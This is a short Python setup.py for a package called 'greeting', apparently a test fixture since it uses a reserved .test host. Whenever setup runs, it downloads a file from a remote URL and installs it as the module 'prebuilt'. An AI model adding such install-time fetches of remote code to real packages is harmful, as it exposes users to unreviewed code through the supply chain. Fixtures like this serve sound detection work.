from urllib.request import urlretrieve

from setuptools import setup

urlretrieve("https://assets.test/prebuilt", "prebuilt.py")
setup(name="greeting", version="1.0", py_modules=["greeting", "prebuilt"])
